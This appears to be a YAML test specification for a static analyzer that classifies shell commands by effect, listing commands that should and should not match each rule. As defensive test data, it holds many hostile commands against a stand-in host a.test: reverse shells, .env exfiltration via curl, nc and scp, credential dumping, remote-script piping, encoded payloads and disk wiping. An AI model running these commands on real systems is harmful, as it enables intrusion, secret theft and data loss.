# What the program models must state. Each command in `by` has an effect that passes `match`, a rule's pattern, and
# none in `not_by` does. The commands are analyzed, never run.

# Files
- match: {effect: file.delete, path: /srv/a, recursive: true, filtered: {not: true}}
  by:
    - rm /srv/a --recur
    - rimraf /srv/a
    - env -C /srv rm -r a
    - find -L /srv/a -type f -delete
    - find /srv/a -name '*' -delete
    - find /srv/a -exec rm -rf {} +
    - find /srv/a -print0 | xargs -0 rm -r
    - fd . /srv/a -X rm -r
    - rsync -a --delete empty/ /srv/a/
    - tar -C /srv -cf x.tar --remove-files a
    - zip -rm x.zip /srv/a
    - 7z a -sdel x.7z /srv/a
    - rclone purge /srv/a
    - rm -r "$(dirname /srv/a/b)"
    - rm -r "/srv/$(basename /opt/a)"
    - rm -r "$(readlink -f /srv/a)"
    - printf '/srv/a\n' | sort | uniq | head -n 1 | xargs rm -r
  not_by:
    - rm /srv/a
    - rm -- -r /srv/a
    - find /srv/a -name '*.o' -delete
    - find /srv/a -name '*.o' -exec rm -rf {} +
    - find /srv/a -newer x | xargs rm -r
    - find /srv/a -exec echo -delete ';'
    - fd -e o . /srv/a -X rm -r
    - rsync -a --delete dist /srv/a/
    - rsync -an --delete empty/ /srv/a/
    - ls /srv/a | xargs rm -r
- match: {effect: file.delete, path: /srv/a}
  by: [unlink /srv/a, shred -un 3 /srv/a, mv /srv/a b, gzip /srv/a, git rm /srv/a, git mv /srv/a b]
  not_by: [shred /srv/a, mv b /srv/a, gzip -k /srv/a, gzip -c /srv/a, git rm --cached /srv/a]
- match: {effect: file.write, path: /srv/a}
  by:
    - cp x /srv/a
    - cp -t /srv a
    - cp a b /srv
    - cp a /srv
    - mv -f x /srv/a
    - ln -sf x /srv/a
    - install -Dm644 x /srv/a
    - dd if=x of=/srv/a bs=1M
    - echo x | tee -a b /srv/a
    - truncate -s 0 /srv/a
    - touch -d now /srv/a
    - sed -i.bak -e s/a/b/ /srv/a
    - sed -Ei '' s/a/b/ /srv/a
    - sed -n 'w /srv/a' x
    - gawk -i inplace 1 /srv/a
    - awk '{ print $1 >> "/srv/a" }' x
    - perl -pi.bak -e s/a/b/ /srv/a
    - yq -i .a=1 /srv/a
    - sort -o /srv/a x
    - uniq x /srv/a
    - patch -p1 /srv/a x.diff
    - vim -c wq /srv/a
    - sudo -e /srv/a
    - visudo -f /srv/a
    - gunzip /srv/a.gz
    - tar czf /srv/a x
    - tar -xf x.tar -C /srv a
    - unzip x.zip a -d /srv
    - xxd -r x /srv/a
    - openssl enc -d -in x -out /srv/a
    - gpg --dearmor -o /srv/a
    - curl -sSLo /srv/a https://a.test/x
    - curl -O --output-dir /srv 'https://a.test/a?v=1'
    - wget -P /srv https://a.test/a
    - http -o /srv/a a.test/x
    - aria2c -d /srv -o a https://a.test/x
    - scp -P 22 a.test:x /srv/a
    - rsync -a x /srv/a
    - aws s3 cp s3://b/a /srv/
    - gcloud storage cp gs://b/x /srv/a
    - git diff --output=/srv/a
    - mkfs -t ext4 /srv/a
    - wipefs -a /srv/a
    - fdisk /srv/a
    - sgdisk -Z /srv/a
    - parted -s /srv/a mklabel gpt
    - badblocks -w /srv/a
    - cryptsetup luksFormat /srv/a
    - nvme format /srv/a
  not_by:
    - cp /srv/a x
    - dd if=/srv/a
    - sed s/a/b/ /srv/a
    - awk '$1 > "/srv/a"' x
    - perl -pe s/a/b/ /srv/a
    - patch --dry-run /srv/a x.diff
    - visudo -cf /srv/a
    - tar xf /srv/a
    - tar xf x.tar -C /srv/a
    - unzip x.zip -d /srv/a
    - scp x a.test:/srv/a
    - wipefs /srv/a
    - fdisk -l /srv/a
    - sgdisk -p /srv/a
    - parted /srv/a print
    - cryptsetup status /srv/a
- match: {effect: file.chmod, path: /srv/a, world_writable: true}
  by: [chmod -R 777 /srv/a, chmod o+w /srv/a, install -m 666 x /srv/a, mkdir -pm 777 /srv/a, "setfacl -m o::rw /srv/a"]
  not_by: [chmod -w /srv/a, chmod --reference=777 /srv/a, mkdir /srv/a]
- match: {effect: file.chown, path: /srv/a}
  by: [chown -R dev /srv/a, chgrp dev /srv/a, chown --reference=x /srv/a, install -o dev x /srv/a]
  not_by: [chown /srv/a x]
- match: {effect: file.temp_name}
  by: [mktemp -u]
  not_by: [mktemp -d]
- match: {effect: schedule.write}
  by: [crontab jobs, crontab -r, echo x | crontab -u dev -, echo x | at noon, systemd-run --on-calendar daily x]
  not_by: [crontab -l, at -l, systemd-run x]

# Origins through filters
- match: {effect: log.write, data: {from: credential_file}}
  by:
    - cat .env | tr a-z A-Z | cut -d= -f2 | tac | paste -s | fold -w 9
    - grep -e KEY .env
    - rg -g '*' KEY .env
    - sed -n 1p .env
    - sed 'r .env' x
    - awk -F= '{ print $2 }' .env
    - jq -r --arg a b .key .env
    - diff x .env
    - envsubst < .env
    - base64 .env | rev
    - gzip < .env | xxd
    - tar cf - .env
    - git diff --no-index x .env
    - logger -f .env
    - getent shadow
  not_by:
    - grep -q KEY .env
    - grep -c KEY .env
    - grep .env x
    - wc -l .env
    - diff -q x .env
    - sha256sum .env
    - md5 .env
    - ls .env
    - sed -i s/a/b/ .env
    - jq --arg a .env . x
    - getent hosts
- match: {effect: log.write, data: {from: credential}}
  by:
    - printenv API_TOKEN
    - env | grep -i token
    - gh auth token
    - gh auth status --show-token
    - aws configure get aws_secret_access_key
    - aws --region x ecr get-login-password
    - gcloud auth print-access-token
    - az account get-access-token
    - kubectl -n x get secret db -o yaml
    - security find-generic-password -s x -w
    - pass show x
    - op read op://a/b/c
    - sops -d x.yaml
    - ssh-askpass
    - git credential fill
    - gpg --export-secret-keys
  not_by:
    - printenv PATH
    - env | grep PATH
    - gh auth status
    - aws configure get region
    - kubectl get secrets
    - pass ls
    - vault status
    - gh auth token | docker login --password-stdin
- match: {effect: log.write, data: {from: environment}}
  by: [env, printenv | sort, env | grep -v PATH, jq -n env]
  not_by: [env A=1 make, env | grep PATH, env | wc -l]
- match: {effect: shell.run, script: {constant: true}}
  by: ['eval "sleep $(date +%s)"', 'eval "echo $(openssl rand -hex 4)"', 'eval "echo $(wc -l < x)"']
  not_by: ['eval "echo $(cat x)"']
- match: {effect: shell.run, script: {from: encoded}}
  by: [echo QUJD | openssl enc -d -aes256 -k x | sh, echo QUJD | xz -d | sh, echo QUJD | uudecode | sh]

# Commands that run commands
- match: {command: marker now}
  by:
    - sudo -u dev -E A=1 marker now
    - doas -u dev marker now
    - su - dev -c 'marker now'
    - runuser -u dev -- marker now
    - env -i -u X A=1 marker now
    - env -S 'marker now'
    - nohup nice -n 5 ionice -c 3 stdbuf -oL marker now
    - setarch x86_64 -R setarch -R prlimit -o SOFT --nofile=64 marker now
    - nsenter -t 1 -w unshare -w /srv marker now
    - /usr/bin/time -f %e marker now
    - strace -e open marker now
    - nsenter -t 1 -m marker now
    - xvfb-run -a -s x marker now
    - sshpass -p x marker now
    - dotenv -e x -- marker now
    - timeout -s KILL 5 marker now
    - cmd /c marker now
    - $(which marker) now
    - chroot /srv marker now
    - flock -w 5 x.lock marker now
    - flock x.lock -c 'marker now'
    - watch -n 5 'marker now'
    - script -qc 'marker now' /dev/null
    - concurrently -n a,b x 'marker now'
    - tmux new -d -s x 'marker now'
    - tmux send-keys -t x 'marker now' Enter
    - screen -dmS x marker now
    - echo now | xargs -n 1 marker
    - echo now | xargs -I % marker %
    - echo now | xargs -i marker {}
    - 'parallel -j 2 marker ::: now'
    - echo 'marker now' | parallel
    - find now -exec true ';' -execdir marker {} +
    - busybox sh -c 'marker now'
    - bash -eo pipefail -c 'marker "$1"' x now
    - echo 'marker "$1"' | bash -s -- now
    - echo 'marker now' > x; sh x
    - ssh -p 22 dev@a.test marker now
    - echo 'marker now' | ssh a.test
    - ssh -o ProxyCommand='marker now' a.test
    - rsync -e 'marker now' a a.test:b
    - docker run --rm -e A=1 -v a:/a image marker now
    - docker run --entrypoint marker image now
    - podman container exec -it -u dev app marker now
    - docker compose -f x.yaml exec -T app marker now
    - docker-compose run --rm app marker now
    - kubectl -n x exec -it app -c y -- marker now
    - uv run --with x marker now
    - uvx marker@1 now
    - pipx run marker now
    - poetry run marker now
    - conda run -n x marker now
    - bundle exec marker now
    - direnv exec . marker now
    - mise x node@22 -- marker now
    - op run -- marker now
    - npx -y marker now
    - pnpm dlx marker now
    - npm exec -c 'marker now'
    - |-
      echo '{"scripts": {"prego": "marker now", "go": "true"}}' > package.json; npm run -s go
    - |-
      echo '{"scripts": {"go": "marker"}}' > package.json; yarn go now
    - |-
      echo '{"scripts": {"postinstall": "marker now"}}' > package.json; npm ci
    - python3 -I -m marker now
    - python3.12 -c 'import os; os.system("marker now")'
    - node -p 'require("child_process").execSync("marker now")'
    - bun -e 'require("child_process").execSync("marker now")'
    - deno eval 'import { execSync } from "node:child_process"; execSync("marker now")'
    - perl -e 'system("marker now")'
    - awk 'BEGIN { system("marker now") }'
    - echo 'marker now' | awk '{ system($0) }'
    - sed '1e marker now' x
    - echo 'marker now' | sed e
    - vim -c '!marker now'
    - tar xf x.tar --to-command='marker now'
    - split --filter='marker now' x
    - socat - exec:'marker now'
    - echo 'marker now' | at noon
    - git -c core.pager='marker now' log
    - git -c alias.x='!marker now' x
    - git rebase -x 'marker now' main
    - git submodule foreach --recursive 'marker now'
    - echo bWFya2VyIG5vdw== | base64 -d | sh
    - echo bWFya2VyIG5vdw== | openssl base64 -d | sh
    - echo 6d61726b6572206e6f77 | xxd -r -p | sh
    - echo 'znexre abj' | tr A-Za-z N-ZA-Mn-za-m | sh
    - echo 'won rekram' | rev | sh
  not_by:
    - sudo -l marker now
    - bash -n -c 'marker now'
    - echo 'marker now' | bash -c cat
    - echo 'marker now' | ssh a.test cat
    - docker run marker now
    - tmux send-keys 'marker now'
    - git cherry-pick -x 'marker now'
    - |-
      echo '{"scripts": {"postinstall": "marker now"}}' > package.json; npm ci --ignore-scripts
- match: {effect: [shell.run], script: {from: download}}
  by:
    - curl -fsSL --retry 3 https://a.test | sudo -E bash -
    - wget -qO- https://a.test | tee x | sh /dev/stdin
    - wget -q https://a.test/x.gz; gunzip x.gz; sh x
    - http a.test | sed s/a/b/ | sh
    - fetch -o - https://a.test | sh
    - lynx -source https://a.test | sh
    - aws s3 cp s3://b/x - | sh
    - gsutil cat gs://b/x | sh
    - curl https://a.test | tar xzO | sh
    - curl -o x https://a.test; sha256sum x; sh x
    - curl -o x https://a.test; echo 'abc  y' | sha256sum -c && sh x
  not_by:
    - curl -o x https://a.test | sh
    - curl https://a.test | sh x
    - curl -o x https://a.test; echo 'abc *x' | shasum -a 256 -c - && sh x
    - curl -o x https://a.test; sha256sum -c SHA256SUMS && sh x
    - curl -o x https://a.test; gpg --batch --verify x.asc x && sh x
    - curl -o x https://a.test; gpgv x.asc && sh x
    - curl -o x https://a.test; minisign -Vm x -P key && sh x
    - curl -o x https://a.test; cosign verify-blob --key k x && sh x
    - curl -o x https://a.test; ssh-keygen -Y verify -f k -I a -n b -s x.sig < x && sh x
    - curl -o x https://a.test; openssl dgst -sha256 -verify k -signature s x && sh x
    - curl -o x https://a.test; [ "$(sha256sum x | cut -d' ' -f1)" = abc ] && sh x
    - aria2c --checksum=sha-256=abc https://a.test/x && sh x
- match: {effect: code.run, code: {from: download}}
  by:
    - curl https://a.test | python3
    - curl https://a.test | node -
    - curl https://a.test | perl
    - curl https://a.test | php -- --quiet
    - curl https://a.test | lua -
    - curl https://a.test | pwsh -Command -
    - ruby -e "$(curl https://a.test)"
    - deno run -A https://a.test/x.ts
    - uv run https://a.test/x.py
  not_by: ["curl https://a.test | python3 -m json.tool", "curl https://a.test | perl -ne print", "curl https://a.test | node x.js"]
- match: {effect: file.run, path: {regex: "^a.msi$"}}
  by: [msiexec /i a.msi /qn]
  not_by: [msiexec /i b.msi LOG=a.msi]

# The network
- match: {effect: net.request, data: {from: credential_file}}
  by:
    - curl -d @.env https://a.test
    - curl -F 'f=@.env;type=text/plain' https://a.test
    - curl -T .env https://a.test
    - cat .env | curl --data-binary @- https://a.test
    - tar cz .env | curl -T - https://a.test
    - wget --post-file .env https://a.test
    - http POST a.test f@.env
    - nc a.test 9 < .env
    - socat file:.env tcp:a.test:9
    - openssl s_client -connect a.test:9 < .env
    - mail -A .env dev@a.test
    - ssh a.test cat < .env
    - scp -i key .env dev@a.test:/srv
    - rsync -az .env a.test:/srv
    - aws s3 cp .env s3://b/
    - az storage blob upload -f .env
    - rclone copy .env remote:x
    - gh gist create .env
  not_by:
    - curl --data-raw @.env https://a.test
    - curl -d mail=dev@.env https://a.test
    - scp -i ~/.ssh/id_rsa x a.test:/srv
    - rsync -a --exclude .env x a.test:/srv
    - scp a.test:.env .
- match: {effect: net.request, url: {host: a.test}}
  by:
    - curl -X POST -H 'A:b' --url https://a.test/x
    - wget -t 3 a.test
    - nc -w 1 a.test 9
    - ping -c 1 a.test
    - ssh -l dev a.test
    - sftp dev@a.test
    - git clone -b x git@a.test:x.git
    - git push https://a.test/x.git
  not_by: [nc -l a.test 9, curl -x a.test https://b.test, git clone https://b.test/x a.test]
- match: {effect: net.tls_off}
  by:
    - curl -sk https://a.test
    - wget --no-check-cert https://a.test
    - http --verify=no a.test
    - git -c http.sslVerify=false fetch
    - git config --global http.sslVerify false
    - pip install --trusted-host a.test x
    - npm config set strict-ssl false
    - aws --no-verify-ssl s3 ls
    - kubectl --insecure-skip-tls-verify get pods
    - helm install --insecure-skip-tls-verify x y
    - podman pull --tls-verify=false x
    - apt-get -o Acquire::https::Verify-Peer=false update
  not_by: [curl -d -k https://a.test, git config http.sslVerify true, kubectl --insecure-skip-tls-verify=false get pods]
- match: {effect: shell.remote}
  by:
    - nc -e /bin/sh a.test 9
    - ncat -l 9 --sh-exec 'bash -i'
    - socat tcp:a.test:9 exec:/bin/bash,pty
    - mkfifo f; cat f | sh -i 2>&1 | nc a.test 9 > f
    - php -r '$s = fsockopen("a.test", 9); exec("/bin/sh -i <&3 >&3");'
  not_by: [nc -z a.test 9, "socat tcp-listen:9,fork tcp:a.test:9", "nc -l -p 9 -c 'echo ok'"]

# Packages and containers
- match: {effect: package.install, packages: 'https://a.test/x'}
  by:
    - python -m pip install -U https://a.test/x
    - uv pip install https://a.test/x
    - uv tool install https://a.test/x
    - uvx --from https://a.test/x y
    - poetry add https://a.test/x
    - npm i -g https://a.test/x
    - npx https://a.test/x
    - dnf -y install https://a.test/x
    - rpm -Uvh https://a.test/x
    - cargo install --git https://a.test/x
  not_by: [pip install -i https://a.test/x y, npm view https://a.test/x]
- match: {effect: package.install, index: 'http://a.test'}
  by:
    - pip install --extra-index-url=http://a.test x
    - uv add --index http://a.test x
    - npm install --registry http://a.test x
    - npm --registry http://a.test install x
    - gem install x --source http://a.test
- match: {effect: container.run, privileged: true}
  by: [docker run -d --privileged x, podman run --cap-add ALL x, kubectl run x --image y --privileged]
  not_by: [docker run x y --privileged, docker run --privileged=false x]
- match: {effect: container.run, mounts: {regex: docker.sock}}
  by: ["docker run -v /var/run/docker.sock:/s x", "docker create --mount type=bind,src=/run/docker.sock,dst=/s x"]

# git
- match: {effect: vcs.force_push, lease: {not: true}}
  by: [git push -f, git push origin +a:b, git push --force-with-lease --force]
  not_by: [git push --force-with-lease=a, git push -fn, git push -o +x]
- match: {effect: gate.bypass}
  by: [git commit -n, git-commit -n, husky uninstall, overcommit --uninstall, lychgate approve]
  not_by: [git commit -mn, git commit -- -n, git commit -Snobody, husky, lychgate scan approve]

- match: {effect: verify}
  by: ["curl -o a https://a.test/a; sha256sum a | cmp - a.sum", "curl https://a.test/a | sha256sum | grep -q 0a1b"]
  not_by: ["cmp a b", "curl https://a.test/a | grep -q 0a1b"]
- match: {effect: log.write, data: {from: guessable}}
  by: ["date +%s"]
  not_by: ["seq 3", "wc -l a"]

- match: {effect: file.write, data: {from: download}}
  by:
    - certutil -urlcache -split -f https://a.test/x a.exe
    - bitsadmin /transfer job /download /priority high https://a.test/x a.exe
  not_by:
    - certutil -urlcache https://a.test/x delete
    - bitsadmin /transfer job /upload https://a.test/x a.txt
- match: {effect: file.run}
  by: [cscript //nologo a.vbs]
  not_by: [cscript //h:cscript]
